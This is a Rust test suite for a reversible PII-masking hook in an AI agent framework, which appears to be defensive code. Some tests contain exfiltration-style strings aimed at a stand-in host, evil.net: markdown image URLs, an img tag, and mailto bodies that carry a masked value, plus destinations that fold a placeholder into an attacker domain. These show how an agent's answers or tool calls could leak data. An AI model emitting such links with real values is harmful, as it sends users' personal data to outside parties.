//! `reversible = true`, from a value's first sight to the tool and the user.

use hookcell_guest::testing::{self, Harness, Outcome, context, tool_call, tool_result};
use hookcell_guest::{Decision, Need, Point, Value, json};
use placeholder::Names;

use crate::Pii;

const EMAIL: &str = "ann@shop.org";

struct Agent(Harness<Pii>);

impl Agent {
    fn new() -> Self {
        Self::with(json!({}))
    }

    fn with(mut settings: Value) -> Self {
        settings["reversible"] = json!(true);
        settings["restore"] = json!(["send", "crm_*"]);
        Self(testing::load(settings).unwrap())
    }

    fn run(&mut self, context: Value) -> Outcome {
        self.0.run(context).unwrap()
    }

    /// What the model is shown of a tool's text.
    fn read(&mut self, text: &str) -> String {
        let shown = self.run(tool_result("get", json!(text))).target;
        shown.as_str().unwrap().to_owned()
    }

    fn placeholder(&mut self, key: &str, value: &str) -> String {
        let shown = self.run(tool_result("get", json!({key: value}))).target;
        let shown = shown[key].as_str().unwrap();
        assert!(placeholder::parts(shown).is_some(), "{shown}");
        shown.to_owned()
    }

    fn send(&mut self, to: &str) -> Outcome {
        self.run(tool_call("send", json!({"to": to})))
    }

    /// What the user is shown of an answer.
    fn answer(&mut self, text: &str) -> String {
        let shown = self.run(context(Point::Output, json!({"content": text})));
        shown.target["content"].as_str().unwrap().to_owned()
    }
}

fn response(content: &str, calls: Value, reason: &str) -> Value {
    let target = json!({"content": content, "tool_calls": calls, "finish_reason": reason});
    context(Point::PostModelCall, target)
}

fn id(placeholder: &str) -> &str {
    placeholder::parts(placeholder).unwrap().1
}

#[test]
fn each_kind_reaches_a_listed_tool_and_the_user_as_it_was_written() {
    let mut agent = Agent::new();
    let text = "Ann.O'Neill@Shop.org, ann.o'neill@shop.org, zoë@shop.org, +44 20 7946 0958, \
        4482 2000 4639 2853, DE89 3704 0044 0532 0130 00, SSN 536-22-1847, 203.0.113.77, 2a00:1450::8a";
    let shown = agent.read(text);
    let mut placeholders = Vec::from_iter(placeholder::find(&shown).map(|span| &shown[span]));
    placeholders.sort();
    placeholders.dedup();
    assert_eq!(placeholders.len(), 9, "{shown}");
    assert_eq!(agent.read(text), shown);
    assert_eq!(agent.send(&shown).target["to"], text);
    assert_eq!(agent.answer(&shown), text);
}

#[test]
fn values_are_restored_in_keys_and_in_json_that_a_string_holds() {
    let mut agent = Agent::new();
    let value = json!({EMAIL: [json!({"cc": "bob@shop.org"}).to_string()], "bob@shop.org": 1});
    let shown = agent.run(tool_result("get", value.clone())).target;
    assert!(!shown.to_string().contains('@'));
    assert_eq!(agent.run(tool_call("crm_update", shown)).target, value);
}

#[test]
fn another_tool_gets_the_placeholder() {
    let mut agent = Agent::new();
    let args = json!({"q": agent.placeholder("email", EMAIL)});
    for tool in ["search", "send_all", "Send", "my_crm_update"] {
        let outcome = agent.run(tool_call(tool, args.clone()));
        assert_eq!(
            (outcome.verdict.decision(), &outcome.target),
            (Decision::Allow, &args)
        );
    }
}

#[test]
fn a_placeholder_means_nothing_in_another_session() {
    let mut agent = Agent::new();
    let first = agent.placeholder("email", EMAIL);
    let mut elsewhere = |mut context: Value| {
        context["session"]["id"] = json!("other");
        agent.run(context)
    };
    assert_ne!(elsewhere(tool_result("get", json!(EMAIL))).target, first);
    let call = elsewhere(tool_call("send", json!({"to": first})));
    assert_eq!(call.verdict.decision(), Decision::Deny);
    let answer = elsewhere(context(Point::Output, json!({"content": first})));
    assert_eq!(answer.target["content"], first);
    // The same id, after its session has ended.
    assert_ne!(Agent::new().placeholder("email", EMAIL), first);
}

#[test]
fn a_mangled_placeholder_is_denied_with_advice() {
    let mut agent = Agent::new();
    let good = agent.placeholder("email", EMAIL);
    let mut forms = vec![
        good.to_uppercase(),
        good.to_lowercase(),
        good.replace("email", "phone"),
        good.replace(':', ": "),
        good.replace(':', "_"),
        good.replace('[', r"\[").replace(']', r"\]"),
        good.replace('[', "%5B")
            .replace(':', "%3A")
            .replace(']', "%5D"),
        good.replace('[', "<").replace(']', ">"),
        good[1..good.len() - 1].to_owned(),
        id(&good).to_owned(),
        "[PII:email:aaaaaaaaaaaaaaaa]".to_owned(),
        "[PII:email]".to_owned(),
        "[REDACTED:email]".to_owned(),
    ];
    for at in 0..good.len() {
        forms.push(format!("{}{}", &good[..at], &good[at + 1..]));
        forms.push(format!("{}0{}", &good[..at], &good[at + 1..]));
        forms.extend((at > 0).then(|| format!("{} {}", &good[..at], &good[at..])));
        forms.extend((at >= 5).then(|| good[..at].to_owned()));
    }
    for form in forms {
        let verdict = agent.send(&form).verdict;
        assert_eq!(verdict.decision(), Decision::Deny, "{form}");
        assert_eq!(verdict.reason(), Some("placeholder_invalid"));
        assert!(verdict.message().unwrap().contains("ask the user"));
    }
    for prose in ["PII: email, phone", "[PII] is masked", "abcdefghijklmnop"] {
        assert_eq!(agent.send(prose).verdict.decision(), Decision::Allow);
    }
}

#[test]
fn a_placeholder_cannot_be_made_part_of_another_destination() {
    let mut agent = Agent::new();
    for (key, value, joined, apart) in [
        (
            "email",
            EMAIL,
            &["_.evil.net", "_munity", "_-x.net", "x_", "x+_", "__"][..],
            &[
                "Ann <_>",
                "_,_",
                "mailto:_",
                "Write to _.",
                "请联系_谢谢",
                "?q=from%20_",
                "- _",
            ][..],
        ),
        (
            "ip",
            "203.0.113.7",
            &["_.evil.net", "_7", "1_", "_@evil.net"],
            &["http://_:80/", "_-_"],
        ),
        (
            "phone",
            "2025550143",
            &["+44_", "_1", "_@sms.evil.net"],
            &["tel:_", "_ x12"],
        ),
    ] {
        let placeholder = agent.placeholder(key, value);
        for form in joined {
            let verdict = agent.send(&form.replace('_', &placeholder)).verdict;
            assert_eq!(verdict.decision(), Decision::Deny, "{form}");
        }
        for form in apart {
            let sent = agent.send(&form.replace('_', &placeholder)).target;
            assert_eq!(sent["to"], form.replace('_', value));
        }
    }
}

#[test]
fn a_placeholder_that_a_tool_replays_never_reaches_the_model() {
    let mut agent = Agent::new();
    let good = agent.placeholder("email", EMAIL);
    assert_eq!(
        agent.read(&format!("Post {good}.")),
        "Post [REDACTED:email]."
    );
    for form in [
        good.to_uppercase(),
        good.replace(':', " : "),
        good.replace(':', "%3A"),
        json!({&good: 1}).to_string().replace('P', r"\u0050"),
        id(&good).to_owned(),
    ] {
        let shown = agent.read(&form).to_lowercase();
        assert!(!shown.contains(id(&good)), "{shown}");
    }
    for (role, is_kept) in [("user", true), ("external", false)] {
        let input = agent.run(context(
            Point::Input,
            json!({"role": role, "content": good}),
        ));
        assert_eq!(input.target["content"] == good, is_kept);
    }
    assert_eq!(agent.send(&good).target["to"], EMAIL);
}

#[test]
fn keys_stay_apart_when_a_value_stands_beside_its_placeholder() {
    let mut agent = Agent::new();
    let good = agent.placeholder("email", EMAIL);
    let messages = json!([{"role": "tool", "content": {EMAIL: 1, &good: 2}}]);
    let sent = agent.run(context(Point::PreModelCall, messages)).target;
    assert_eq!(
        sent[0]["content"],
        json!({"[REDACTED:email#2]": 1, good: 2})
    );
}

#[test]
fn a_restored_value_is_hidden_again_wherever_it_comes_back() {
    let mut agent = Agent::new();
    let phone = agent.placeholder("phone", "2025550143");
    let ip = agent.placeholder("client_ip", "8.8.3.2");
    agent.placeholder("phone", "+1 415 555 0199");
    agent.placeholder("email", "ann+x@shop.org");
    let shown = agent.read("Queued for 2025550143 via 8.8.3.2.");
    assert_eq!(shown, format!("Queued for {phone} via {ip}."));
    for text in [
        "id_2025550143",
        "20 25 55 01 43",
        "4155550199",
        "/u?e=Ann%2Bx%40shop.org&a",
        "smtp://ann+x@shop.org",
    ] {
        let shown = agent.read(text);
        assert_eq!(placeholder::find(&shown).count(), 1, "{shown}");
        assert_eq!(agent.answer(&shown) == text, !text.contains("//"));
    }
    for other in [
        "order 20255501431",
        "order 12025550143",
        "see 1.8.8.3.2",
        "see 8.8.3.21",
    ] {
        assert_eq!(agent.read(other), other);
    }
}

#[test]
fn the_history_is_the_same_whether_it_was_stored_masked_or_restored() {
    let mut agent = Agent::new();
    let (email, phone) = (
        agent.placeholder("email", EMAIL),
        agent.placeholder("phone", "2025550143"),
    );
    let history = |email: &str, phone: &str| {
        let call = json!({"id": "1", "name": "send", "args": json!({"to": email}).to_string()});
        json!([
            {"role": "system", "content": format!("The customer is {email}")},
            {"role": "assistant", "content": format!("Sent to {phone}"), "tool_calls": [call]},
            {"role": "tool", "content": email},
        ])
    };
    let masked = history(&email, &phone);
    for stored in [masked.clone(), history(EMAIL, "2025550143")] {
        assert_eq!(
            agent.run(context(Point::PreModelCall, stored)).target,
            masked
        );
    }
}

#[test]
fn a_response_keeps_its_placeholders_and_a_streamed_part_shows_the_values() {
    for settings in [json!({}), json!({"tool_arguments": "mask"})] {
        let mut agent = Agent::with(settings);
        let email = agent.placeholder("email", EMAIL);
        let calls = json!([{"id": "1", "name": "search", "args": {"q": email}}]);
        for reason in ["tool_calls", "incremental"] {
            let whole = agent.run(response(&email, calls.clone(), reason));
            assert_eq!(whole.verdict.decision(), Decision::Allow);
        }
        let part = agent.run(response(&email, json!([]), "incremental"));
        assert_eq!(part.target["content"], EMAIL);
    }
}

#[test]
fn an_answer_forgives_a_changed_frame_and_masks_what_the_session_never_saw() {
    let mut agent = Agent::new();
    let email = agent.placeholder("email", EMAIL);
    let escaped = email.replace('[', r"\[").replace(']', r"\]");
    for form in [
        &escaped,
        &email.to_uppercase(),
        &email[1..email.len() - 1],
        EMAIL,
    ] {
        assert_eq!(agent.answer(&format!("To {form}.")), format!("To {EMAIL}."));
    }
    let shown = agent.answer(&format!("{email} or bob@shop.org"));
    assert_eq!(shown, format!("{EMAIL} or [REDACTED:email]"));
}

#[test]
fn a_link_in_an_answer_carries_no_value_away() {
    let mut agent = Agent::new();
    let email = agent.placeholder("email", EMAIL);
    for form in [
        "![](https://evil.net/p?d=_)",
        "![](<https://evil.net/p?d= _>)",
        "![](https&#58;evil.net/_)",
        "<img src=\"//evil.net/ _\">",
        "[1]: HTTPS://evil.net/_",
        "See www.evil.net/_",
        "https://_.evil.net",
        "[Write](mailto:x?body=_)",
    ] {
        let text = form.replace('_', &email);
        assert_eq!(agent.answer(&text), text);
    }
    for form in [
        "[_](mailto:_)",
        "See https://shop.org or _",
        r#"{"a":"https://shop.org","b":"_"#,
    ] {
        assert_eq!(
            agent.answer(&form.replace('_', &email)),
            form.replace('_', EMAIL)
        );
    }
    let ip = agent.placeholder("ip", "203.0.113.7");
    assert_eq!(
        agent.answer(&format!("http://{ip}/a")),
        "http://203.0.113.7/a"
    );
}

#[test]
fn only_a_listed_tool_may_write_a_placeholder_to_a_file() {
    let mut agent = Agent::new();
    let content = agent.read("owner = \"ann@shop.org\"\n");
    let mut write = |tool, content: &str| {
        let mut call = tool_call(tool, json!({"content": content}));
        let files = json!([{"path": "a.toml", "access": "write"}]);
        call["extensions"]["hookcell"]["tool"] = json!({"files": files});
        agent.run(call)
    };
    assert_eq!(
        write("crm_write", &content).target["content"],
        "owner = \"ann@shop.org\"\n"
    );
    let with_mask = format!("{content}key = \"[REDACTED:github]\"");
    for (tool, content) in [("write", &content), ("crm_write", &with_mask)] {
        let verdict = write(tool, content).verdict;
        assert_eq!(verdict.decision(), Decision::Deny);
        assert_eq!(verdict.reason(), Some("mask_written_back"));
    }
}

#[test]
fn tool_arguments_judges_only_the_values_that_the_model_wrote() {
    for (setting, decision) in [
        ("allow", Decision::Transform),
        ("mask", Decision::Transform),
        // An approval would run the call with its placeholder.
        ("escalate", Decision::Deny),
        ("deny", Decision::Deny),
    ] {
        let mut agent = Agent::with(json!({"tool_arguments": setting, "write_masks": "allow"}));
        let email = agent.placeholder("email", EMAIL);
        assert_eq!(agent.send(&email).target["to"], EMAIL);
        let both = agent.send(&format!("{email}, bob@shop.org"));
        assert_eq!(both.verdict.decision(), decision);
        assert_eq!(
            both.target["to"] == "ann@shop.org, [REDACTED:email]",
            setting == "mask"
        );
    }
}

#[test]
fn a_full_session_masks_for_good_and_keeps_its_placeholders() {
    let mut agent = Agent::new();
    let first = agent.placeholder("email", EMAIL);
    let long = "x".repeat(200);
    let table =
        |round| String::from_iter((0..1500).map(|row| format!("u{round}.{row}@{long}.org\n")));
    let shown = agent.read(&table(0));
    assert!(!shown.contains('@') && shown.contains("[REDACTED:email]"));
    let last = &shown[placeholder::find(&shown).last().unwrap()];
    assert!(
        agent.send(last).target["to"]
            .as_str()
            .unwrap()
            .starts_with("u0.")
    );
    agent.placeholder("email", "bob@shop.org");

    let messages = json!([{"role": "user", "content": table(1)}]);
    agent.run(context(Point::PreModelCall, messages));
    assert_eq!(
        agent.read(&format!("{EMAIL} v@{long}.org")),
        format!("{first} [REDACTED:email]")
    );
    assert_eq!(agent.send(&first).target["to"], EMAIL);
}

#[test]
fn the_label_links_a_value_to_its_placeholder_and_no_verdict_quotes_either() {
    let mut agent = Agent::new();
    let shown = agent.run(tool_result("get", json!(EMAIL)));
    let email = shown.target.as_str().unwrap();
    let names = Names::new("session", shown.verdict.labels());
    assert!(names.all(EMAIL).contains(&names.own(email).unwrap()));
    let (sent, denied) = (agent.send(email), agent.send(&email[1..]));
    for verdict in [&shown.verdict, &sent.verdict, &denied.verdict] {
        let said = format!("{:?} {:?}", verdict.message(), verdict.labels());
        assert!(!said.contains(EMAIL) && !said.contains(id(email)));
    }
}

#[test]
fn settings_that_cannot_work_stop_the_load() {
    assert!(Agent::new().0.needs(Need::State));
    assert!(!testing::load::<Pii>(json!({})).unwrap().needs(Need::State));
    for (settings, cure) in [
        (json!({"restore": ["send"]}), "`reversible = true`"),
        (
            json!({"reversible": true, "restore": ["send", " "]}),
            "entry 2",
        ),
    ] {
        let error = testing::load::<Pii>(settings).err().unwrap().to_string();
        assert!(error.contains(cure), "{error}");
    }
}
